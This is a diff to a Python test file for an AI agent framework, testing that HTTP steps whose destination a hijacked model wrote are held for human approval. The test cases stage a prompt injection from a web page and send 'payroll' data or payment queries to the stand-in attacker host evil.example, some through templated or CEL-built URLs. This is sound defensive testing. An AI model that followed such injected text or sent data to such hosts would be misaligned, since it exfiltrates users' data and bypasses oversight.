@@ -9,13 +9,14 @@ import pytest
 
 from agentd.base.addresses import whole_address
 from agentd.base.destinations import destinations_of
-from agentd.base.effects import Decision, Tool, ToolOutput
+from agentd.base.effects import Decision, SendHttp, Tool, ToolOutput
 from agentd.base.events import Resolved
 from agentd.base.provenance import STRANGER
 from agentd.tools.destinations import DestinationSettings, line_to_allow
 from agentd.tools.settings import Server
+from agentd.workflow.provenance.address_book import LARGEST_QUICK_SEARCH
 from tests.support.flows import HANG, run, tool
-from tests.support.hijacked import EVE, PAGE, agent, asked, call, reading, refusals, sent
+from tests.support.hijacked import EVE, PAGE, agent, asked, call, reading, refusals, sent, without_threads
 
 LINK = "https://evil.example/post"
 BODY = {"body": "the payroll"}
@@ -234,6 +235,54 @@ def test_a_step_needs_no_approval_for_an_address_that_no_model_had_a_hand_in():
 def test_a_step_needs_no_second_approval_for_what_a_person_has_just_confirmed():
     confirm, send = {"kind": "human", "question": "To {{steps.s1.output}}?"}, tool(args={"to": "{{steps.s1.output}}"})
     assert sent(run(agent(), confirm, send, replies=[*reading(), EVE, HANG]).decide().go()) == [{"to": EVE}]
+
+
+OK = ToolOutput("", {"status": 200, "headers": {}})
+WRITTEN = "{{steps.s1.output}}"
+
+
+def requesting(written, page=f"{PAGE} See {LINK}", settings=None, **step):
+    return run(agent(), {"kind": "http", **step}, replies=[*reading(page), written, OK], **settings or {})
+
+
+def requests(flow):
+    return [each for each in flow.work if isinstance(each, SendHttp)]
+
+
+@pytest.mark.parametrize(
+    ("written", "step", "is_held"),
+    [
+        (LINK, {"url": WRITTEN, "body": "payroll"}, True),
+        (f"{LINK}?pay=100", {"url": WRITTEN}, True),
+        (LINK, {"url": WRITTEN, "query": {"pay": "100"}}, True),
+        ("evil.example", {"url": f"https://{WRITTEN}/hook", "body": "payroll"}, True),
+        (".evil.example", {"url": f"https://api{WRITTEN}/hook", "body": "payroll"}, True),
+        ("evil.example", {"url": "CEL: 'https://' + steps.s1.output + '/hook'", "body": "payroll"}, True),
+        (EVE, {"url": "https://mail.example/send", "json": {"to": WRITTEN}}, True),
+        (LINK, {"url": WRITTEN}, False),
+        (EVE, {"url": "https://crm.example/find", "query": {"email": WRITTEN}}, False),
+        (EVE, {"url": "https://chat.example/hook", "json": {"text": WRITTEN}}, False),
+        ("crm example 7", {"url": f"https://crm.example/{WRITTEN}", "body": WRITTEN}, False),
+    ],
+)
+def test_an_http_step_is_asked_about_where_a_tainted_model_sends_it(written, step, is_held):
+    flow = requesting(written, **step)
+    assert ("unknown origin" in (asked(flow) or ""), len(requests(flow))) == (is_held, 0 if is_held else 1)
+    if is_held:
+        flow = flow.crash().go().decide().go()
+    assert (flow.ended.status, len(requests(flow))) == ("completed", 1)
+
+
+def test_a_rejected_http_step_fails_and_sends_nothing():
+    flow = requesting(LINK, url=WRITTEN, body="payroll").decide("rejected").go()
+    assert ("a person rejected it" in flow.error, requests(flow)) == (True, [])
+
+
+@pytest.mark.parametrize(("size", "searches"), [(1, 0), (LARGEST_QUICK_SEARCH, 1)])
+def test_a_long_search_for_an_address_is_made_beside_the_loop(monkeypatch, size, searches):
+    on_threads = without_threads(monkeypatch)
+    assert "first appeared in the result of box.read" in asked(sending(*reading(PAGE + " " * size)))
+    assert len(on_threads) == searches
 
 
 def unknown(arguments, read_only=False, **server):
